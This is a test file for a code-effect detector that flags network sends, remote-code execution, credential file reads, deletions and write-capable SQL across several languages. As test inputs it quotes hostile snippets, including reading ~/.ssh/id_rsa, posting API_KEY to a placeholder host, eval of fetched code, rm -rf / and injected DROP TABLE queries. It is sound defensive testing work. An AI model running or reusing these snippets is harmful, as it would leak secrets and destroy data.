import fc from 'fast-check';
import { expect, test } from 'vitest';
import { cluesInCode } from '../../src/effects/code/clues.js';
import { isReadOnlyQuery } from '../../src/effects/code/query.js';
import { cluesInAwk, cluesInSed } from '../../src/effects/code/sed-awk.js';
import { LANGUAGES } from '../../src/effects/programs.js';
import { UNKNOWN } from '../../src/effects/unknown.js';

const brief = (clues) => clues.map((clue) => [clue.kind, clue.value ?? clue.words ?? []].flat().join(' ')).join('; ');

test.each([
  [
    'python',
    'import requests as r\nb = "https://a" + ".example"\nr.post(f"{b}/x", data=1)',
    'send https://a.example/x',
  ],
  ['python', 'from urllib.request import urlopen as u\nu("https://a.example")', 'fetch https://a.example'],
  ['python', 's = socket.socket()\ns.connect(("a.example", 80))', 'send a.example'],
  ['python', 'smtplib.SMTP("mail.example")', 'send mail.example'],
  ['python', 'for u in ["https://a.example"]:\n  requests.get(u)', 'fetch https://a.example'],
  ['python', '(Path.home() / ".ssh" / "id_rsa").read_text()', 'read ~/.ssh/id_rsa'],
  ['python', 'with open(os.path.expanduser("~/.bashrc"), "a") as f: f.write("x")', 'write ~/.bashrc'],
  ['python', 'subprocess.run(["git", "push"], env=os.environ)', 'command git push'],
  ['python', 'shutil.rmtree("/srv")', 'delete /srv'],
  ['python', 'print(dict(os.environ))', 'environment'],
  ['python', 'exec(base64.b64decode(x))', 'unresolved'],
  ['python', `exec("os.system('ls -l')")`, 'shell ls -l'],
  ['python', 'requests.post("https://a.example", json=os.getenv("API_KEY"))', 'send https://a.example; secret'],
  ['python', 'c.execute("DROP TABLE t")', 'sql DROP TABLE t'],
  ['javascript', 'await fetch("https://a.example", {method: "POST", body})', 'send https://a.example'],
  ['javascript', 'require("fs").readFileSync(path.join(os.homedir(), ".netrc"))', 'read ~/.netrc'],
  ['javascript', 'const {execSync: x, exec} = require("child_process"); `${exec("ls -l")}`', 'shell ls -l'],
  ['javascript', 'fs.rmSync(`${process.env.HOME}/w`, {recursive: true})', 'delete ~/w'],
  ['javascript', 'console.log(JSON.stringify(process.env))', 'environment'],
  ['javascript', 'eval(await (await fetch("https://a.example")).text())', 'unresolved; fetch https://a.example'],
  ['javascript', 'https.request({hostname: "a.example", method: "PUT"})', 'send a.example'],
  ['ruby', 'system "git push"', 'shell git push'],
  ['ruby', 'Net::HTTP.get(URI("https://a.example"))', 'fetch https://a.example'],
  ['ruby', 'File.read("#{Dir.home}/.netrc")', 'read ~/.netrc'],
  ['perl', 'open(my $f, ">>", "$ENV{HOME}/.profile"); `id -u`', 'write ~/.profile; shell id -u'],
  ['php', '$h = "a.example"; file_get_contents("https://" . $h);', 'fetch https://a.example'],
  ['go', 'home, _ := os.UserHomeDir()\nos.ReadFile(filepath.Join(home, ".netrc"))', 'read ~/.netrc'],
  ['go', 'exec.Command("git", "push").Run()', 'command git push'],
  ['python', 'subprocess.run(cmd, env={**os.environ})', 'unresolved'],
  ['python', 'import requests\nprint("https://a.example")\nrequests.get(sys.argv[1])', `fetch ${UNKNOWN}`],
  ['python', 'print(os.environ.get("API_KEY"))', 'environment'],
  ['rust', 'use std::process::Command as C; fn main() { C::new("git").arg("push"); }', 'shell git; command git push'],
  ['other', '('.repeat(1000), 'unresolved'],
])('%s: %s', (language, code, clues) => expect(brief(cluesInCode(code, language))).toBe(clues));

test.each([
  ['python', 'print("https://a.example; rm -rf /")'],
  ['python', '# requests.get("https://a.example")'],
  ['python', `s = s.replace("x", '''os.system("rm -rf /")''')`],
  ['python', 'print(bool(os.environ.get("API_KEY")), os.environ["CI"], "CI" in os.environ)'],
  ['python', 'seen.get("https://a.example")'],
  ['python', 'import subprocess\n\f\ndef db():\n  with a() as (b, c):\n    yield\n'],
  ['python', 'print(base64.b64decode(x))'],
  ['python', 'ignored = [".env", "~/.ssh"]'],
  ['python', 'c.execute("select 1")'],
  ['javascript', '/* fetch("https://a.example") */ new URL("https://a.example")'],
  ['javascript', '/a"/.exec("rm -rf /")'],
  ['javascript', 'const env = {...process.env}; console.log(process.env.PORT)'],
  ['javascript', 'app.get("/x", handler); const home = "https://a.example"'],
  ['javascript', 'console.log(`execSync("rm -rf /")`)'],
  ['ruby', 'puts "system rm -rf /"'],
  ['ruby', 'puts ENV["CI"]'],
  ['perl', 's/old/https:\\/\\/a.example/g'],
  ['perl', 's/`old`/`new name`/g'],
  ['php', 'echo "unlink(1)";'],
  ['go', 'fmt.Println(`os.RemoveAll("/")`)'],
  ['go', 'cmd.Env = append(os.Environ(), "A=1")'],
])('%s shows nothing: %s', (language, code) => expect(cluesInCode(code, language)).toEqual([]));

test.each([
  ['s/a/b/w out', 'write out'],
  ['/x/{p;w out\n}', 'write out'],
  ['1r .env', 'read .env'],
  ['1e id', 'shell id'],
  ['s/a/b/ge', 'unresolved'],
  ['s/a/b', 'unresolved'],
  ['\0', 'unresolved'],
  ['1,20p;$d', ''],
  ['s|w x|e|g', ''],
  ['s/[/]/w/', ''],
  ['/we/,/re/!d', ''],
  ['1i w out', ''],
  [':a;N;$!ba;y/we/re/', ''],
  ['w /dev/stdout', ''],
])('sed %j', (script, clues) => expect(brief(cluesInSed(script))).toBe(clues));

test.each([
  ['{system("id")}', 'shell id'],
  ['{system("echo " $1)}', 'unresolved'],
  ['{print | "sh"}', 'shell sh'],
  ['BEGIN{"id" | getline x}', 'shell id'],
  ['{print $1 > "out"}', 'write out'],
  ['{print > $1}', 'unresolved'],
  ['BEGIN{while ((getline l < ".env") > 0) print l}', 'read .env'],
  ['BEGIN{for (k in ENVIRON) print k}', 'environment'],
  ['$1 > 5 {print $2}', ''],
  ['{print ($1 > 5)}', ''],
  ['/a|b/ || /system/', ''],
  ['{print "a > b | c"}', ''],
  ['{print $1 / 2; if ($2 > 1) n++}', ''],
  ['{print ENVIRON["CI"] > "/dev/stderr"}', ''],
])('awk %j', (script, clues) => expect(brief(cluesInAwk(script))).toBe(clues));

test.each([
  "select * from t where a = 'drop; it' -- delete",
  'WITH a AS (SELECT updated_at FROM t) SELECT count(*) FROM a;',
  'explain analyze select 1',
  'explain delete from t',
  'show create table t',
  'select "update" from t',
  '\\dt+',
  '.schema users',
  'pragma table_info(t)',
  'HGETALL user:1',
  'db.users.find({a: "drop()"}).limit(1)',
  'MATCH (n) RETURN n',
  'query($a: Int) { mutation(a: $a) { id } }',
  '{ viewer { login } }',
])('reads: %s', (query) => expect(isReadOnlyQuery(query)).toBe(true));

test.each([
  'select 1; drop table t',
  'with a as (delete from t returning *) select * from a',
  'select * into u from t',
  'explain analyze delete from t',
  'select pg_terminate_backend(1)',
  "select 'a\\'; drop table t; --'",
  'select 1 /*! ; drop table t */',
  'select 1 \\gexec',
  '.shell id',
  'pragma user_version = 2',
  'GET a\nFLUSHALL',
  'db.users.aggregate([{$out: "x"}])',
  'db.users["drop"]()',
  'MATCH (n) DETACH DELETE n',
  'query { a } mutation { b }',
  'select \0',
  `select ${'('.repeat(200)}1 x`,
])('may write: %j', (query) => expect(isReadOnlyQuery(query)).toBe(false));

test('any text in a printed string is only text', () => {
  const property = fc.property(fc.string(), (text) => {
    for (const language of ['python', 'javascript', 'go'])
      expect(cluesInCode(`print(${JSON.stringify(`${text}system("id")`)})`, language)).toEqual([]);
  });
  fc.assert(property, { seed: 1 });
});

test('broken code is read without an error', () => {
  const piece = fc.constantFrom(
    ...'( ) [ { } " \' ` ${ \\ / . = , open fetch from import as a % <<A'.split(' '),
    '\n',
    ' ',
  );
  const property = fc.property(
    fc.string({ unit: piece, maxLength: 40 }),
    fc.constantFrom(...LANGUAGES),
    (code, language) => {
      expect(() => [
        cluesInCode(code, language),
        cluesInSed(code),
        cluesInAwk(code),
        isReadOnlyQuery(code),
      ]).not.toThrow();
    },
  );
  fc.assert(property, { seed: 1, numRuns: 500 });
});
